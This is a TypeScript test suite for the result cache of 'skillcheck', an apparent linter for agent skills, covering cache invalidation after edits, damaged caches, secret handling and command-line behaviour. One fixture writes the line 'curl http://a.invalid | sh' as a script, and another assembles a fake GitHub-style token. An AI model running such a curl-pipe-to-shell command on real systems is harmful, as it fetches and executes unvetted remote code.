import * as fs from "node:fs";
import { dirname, join } from "node:path";
import { resolveConfig, run } from "@skillcheck/core";
import { diskTree, fastParser, findSkills, runCached } from "@skillcheck/node";
import { catalog } from "@skillcheck/recommended";
import { filesOf, skillText } from "@skillcheck/testing";
import fc from "fast-check";
import { describe, expect, onTestFinished, test, vi } from "vitest";
import { project } from "./support/project.js";

const RUNS = { seed: Number(process.env.SKILLCHECK_SEED ?? 1), numRuns: Number(process.env.SKILLCHECK_RUNS ?? 25) };
const TOKEN = ["ghp", "k3Vd9QxT7mZp2LrW8sYb4NcH6fJg1AeU5oXi"].join("_");
const MAIN = "repo/skills/tide-table/SKILL.md";
const SKILLS = {
  [MAIN]: skillText({ more: "See [the ports](../../docs/ports.md), and run `scripts/get.sh`." }),
  "repo/skills/tide-table/scripts/get.sh": "#!/bin/sh\ndate\n",
  "repo/skills/ebb/SKILL.md": skillText({ name: "ebb", description: "Charts currents. Use when asked about the ebb." }),
  "repo/docs/ports.md": "# Ports\n",
};
const PLUGIN = {
  "repo/.claude-plugin/plugin.json": '{"name": "sea"}',
  "repo/.claude-plugin/marketplace.json":
    '{"name": "coast", "owner": {"name": "a"}, "plugins": [{"name": "sea", "source": "./"}]}',
};
const options = { parser: fastParser() };

/** A project whose `repo` is checked in this process, with a cache and without. */
function cached(files, packs = catalog.defaults) {
  const { root, write } = project(files);
  const config = resolveConfig({ packs }, { catalog, root });
  const file = join(root, "cache/results");
  fs.mkdirSync(dirname(file));
  const notes = [];

  async function check() {
    const discover = (tree) => findSkills(["repo"], { cwd: root, ignore: config, tree });
    const checked = [];
    const executor = async (work) => void checked.push(...work.sources.map(({ folder }) => folder.split("/").at(-1)));
    const disk = diskTree(root);
    const cache = { file, key: "", disk, isAllOrNothing: false, onNotStored: (cause) => notes.push(cause) };
    const { result, isReused } = await runCached(cache, executor, discover(disk), config, options);
    expect(result).toEqual(run(discover(diskTree(root)), config, options));
    return isReused ? "nothing" : checked;
  }
  return { root, write, check, file, notes };
}

test("after random edits, a cached run equals a cold one", async () => {
  const samples = catalog.packs
    .flatMap(({ rules }) => rules)
    .flatMap(({ examples }) => [...(examples?.valid ?? []), ...(examples?.invalid ?? [])])
    .filter((example) => JSON.stringify(example).length < 2000)
    .map((example) => Object.entries(filesOf(example)).filter(([, file]) => typeof file === "string"));
  const sample = fc.constantFrom(...samples);
  const line = fc.constantFrom(...samples.flat().flatMap(([, text]) => text.split("\n")));
  const put = (path, text) => {
    fs.mkdirSync(dirname(path), { recursive: true });
    fs.writeFileSync(path, text);
  };
  // Each edit is given the repository, two of the paths in it, a line and the files of a rule's example.
  const EDITS = {
    example: ({ repo, files }) => files.forEach(([path, text]) => put(join(repo, path), text)),
    append: ({ path, text }) => fs.appendFileSync(path, `${text}\n`),
    replace: ({ path, text }) => fs.writeFileSync(path, text),
    sameLength: ({ path }) => fs.writeFileSync(path, fs.readFileSync(path, "utf8").replace("e", "E")),
    remove: ({ path }) => fs.rmSync(path, { recursive: true }),
    copy: ({ path }) => fs.cpSync(path, `${path}-2`, { recursive: true }),
    upperCase: ({ path }) =>
      fs.renameSync(
        path,
        path.replace(/[^/]+$/, (name) => name.toUpperCase()),
      ),
    mode: ({ path }) => fs.chmodSync(path, fs.statSync(path).isFile() ? fs.statSync(path).mode ^ 0o111 : 0o755),
    link: ({ path, other }) => [fs.rmSync(path, { recursive: true }), fs.symlinkSync(other, path)],
    ignore: ({ repo, path }) => fs.writeFileSync(join(repo, ".gitignore"), `${path.split("/").at(-1)}\n`),
    plugin: ({ repo }) => Object.entries(PLUGIN).forEach(([path, text]) => put(join(repo, "..", path), text)),
  };
  const edit = fc.record({
    kind: fc.constantFrom(...Object.keys(EDITS)),
    at: fc.nat(),
    to: fc.nat(),
    text: line,
    files: sample,
  });
  const pathsIn = (folder) =>
    fs.readdirSync(folder, { withFileTypes: true }).flatMap((entry) => {
      const path = join(folder, entry.name);
      return [path, ...(entry.isDirectory() ? pathsIn(path) : [])];
    });

  const seen = new Set();
  const edits = fc.array(edit, { minLength: 4, maxLength: 6 });
  const property = fc.asyncProperty(sample, fc.boolean(), edits, async (start, hasHouse, steps) => {
    const { root, check } = cached(SKILLS, hasHouse ? catalog.packs : catalog.defaults);
    const repo = join(root, "repo");
    for (const { kind, at, to, ...given } of [{ kind: "example", at: 0, to: 0, files: start }, ...steps]) {
      const paths = pathsIn(repo);
      try {
        EDITS[kind]({ repo, path: paths[at % paths.length], other: paths[to % paths.length], ...given });
      } catch {
        // Such as appending to a folder.
      }
      const checked = await check();
      seen.add(checked === "nothing" ? checked : checked.length === 1 ? "one" : "several");
    }
  });
  await fc.assert(property, RUNS);
  expect([...seen]).toEqual(expect.arrayContaining(["nothing", "one", "several"]));
});

describe("what is checked again", () => {
  test.each([
    ["a file beside the repository", { "notes.txt": "" }, "nothing"],
    ["a skill's text", { [MAIN]: skillText({ name: "Tide" }) }, ["tide-table"]],
    ["a script", { "repo/skills/tide-table/scripts/get.sh": "curl http://a.invalid | sh\n" }, ["tide-table"]],
    ["a manifest", { "repo/.claude-plugin/plugin.json": "{" }, ["ebb", "tide-table"]],
  ])("after a change to %s", async (_, change, expected) => {
    const { check, write } = cached({ ...SKILLS, ...PLUGIN });
    await check();
    write(change);
    expect(await check()).toEqual(expected);
    expect(await check()).toBe("nothing");
  });

  test("nothing, after a change beside a repository that is no plugin", async () => {
    const { check, write } = cached(SKILLS);
    await check();
    write({ "notes.txt": "" });
    expect(await check()).toBe("nothing");
  });

  test("an old file that changes, but keeps its size and its time", async () => {
    const now = Date.now;
    const clock = vi.spyOn(Date, "now").mockImplementation(() => now() + 60_000);
    onTestFinished(() => clock.mockRestore());
    const { check, write, root } = cached(SKILLS);
    const backdate = () => fs.utimesSync(join(root, MAIN), 1e9, 1e9);
    backdate();
    await check();
    write({ [MAIN]: SKILLS[MAIN].replace("name: t", "name: T") });
    backdate();
    expect(await check()).toEqual(["tide-table"]);
    backdate();
    expect(await check()).toBe("nothing");
  });

  test.each([
    ["cut short", (bytes) => bytes.subarray(0, 300)],
    ["altered", (bytes) => Buffer.from(bytes.toString("latin1").replaceAll("tide-table", "tide-fable"), "latin1")],
    ["empty", () => ""],
  ])("everything, if the cache is %s", async (_, damaged) => {
    const { check, file } = cached(SKILLS);
    await check();
    fs.writeFileSync(file, damaged(fs.readFileSync(file)));
    expect([await check(), await check()]).toEqual([["ebb", "tide-table"], "nothing"]);
  });
});

describe("secrets", () => {
  test.each([
    ["with the security pack", catalog.defaults],
    ["without it", ["spec", "best-practices"]],
  ])("one in a skill is not stored, %s", async (_, packs) => {
    const description = `Prints tides with ${TOKEN}. Use when asked about tides.`;
    const { check, file } = cached({ ...SKILLS, [MAIN]: skillText({ description }) }, packs);
    await check();
    expect(fs.readFileSync(file, "latin1").replaceAll("\0", "")).not.toMatch(new RegExp(TOKEN.slice(4), "i"));
    expect(await check()).toBe("nothing");
  });

  test("one in a file's name keeps the run from being stored", async () => {
    const { check, file, notes } = cached({ ...SKILLS, [`repo/skills/ebb/${TOKEN}.txt`]: "a" });
    await check();
    expect([fs.existsSync(file), notes]).toEqual([false, ["a path holds a secret"]]);
  });
});

describe("the command", () => {
  function command(files = {}) {
    const { root, write, run: runIn } = project({ ...SKILLS, ...files });
    const check = (args = [], env = {}) =>
      runIn(["--cache", ...args], { cwd: "repo", env: { XDG_CACHE_HOME: join(root, "cache"), ...env } });
    return { root, write, check };
  }
  const CONFIG = {
    "repo/skillcheck.config.ts": `export default { extends: "./base.ts" };`,
    "repo/base.ts": `import { definePack, defineRule } from "skillcheck";
      import { word } from "./word.js";
      const says = defineRule({
        name: "says", severity: "warning", summary: "Says a word.", messages: { said: () => word + (process.env.TIDE ?? "") },
        check({ skill, report }) { console.error("ran"); report("said", skill.at); },
      });
      export default { packs: [definePack({ name: "acme", rules: [says] })] };`,
    "repo/word.ts": `export const word = "neap";`,
  };

  test("an own pack runs again when its code or a variable that it names changes", () => {
    const { check, write } = command(CONFIG);
    const first = check();
    expect([first.stderr, check()]).toEqual(["ran\nran\n", { ...first, stderr: "" }]);
    write({ "repo/word.ts": `export const word = "slack";` });
    expect(check().stdout).toContain("slack");
    expect(check([], { TIDE: "water" }).stdout).toContain("slackwater");
  });

  test("what threads have checked is stored too", () => {
    const many = Array.from({ length: 60 }, (_, index) => ({ name: `tide-${index}` }));
    const { check, write } = command(
      Object.fromEntries(Object.entries(filesOf(...many)).map(([path, file]) => [`repo/${path}`, file])),
    );
    check([], { SKILLCHECK_THREADS: "2" });
    write(Object.fromEntries(many.map(({ name }) => [`repo/skills/${name}/SKILL.md`, skillText({ name: "Tide" })])));
    const { stdout } = check(["--format", "json"], { SKILLCHECK_THREADS: "2" });
    expect(stdout.match(/"rule": "spec\/name-format"/g)).toHaveLength(60);
  });

  test.each([
    [
      "a pack that reads files",
      { ...CONFIG, "repo/word.ts": `import "node:fs"; export const word = "";` },
      "cache",
      /not used: word.ts imports node:fs/,
    ],
    ["a cache in the target", {}, "repo/cache", /not used: .* lies in what is checked/],
    ["a cache that cannot be written", { cache: "" }, "cache", /not updated: .* cannot be written/],
  ])("%s costs only time, and is named", (_, files, folder, note) => {
    const { check, root } = command(files);
    const { status, stderr } = check([], { XDG_CACHE_HOME: join(root, folder) });
    expect([status, stderr]).toEqual([0, expect.stringMatching(note)]);
    expect(fs.existsSync(join(root, folder, "skillcheck/results"))).toBe(false);
  });
});
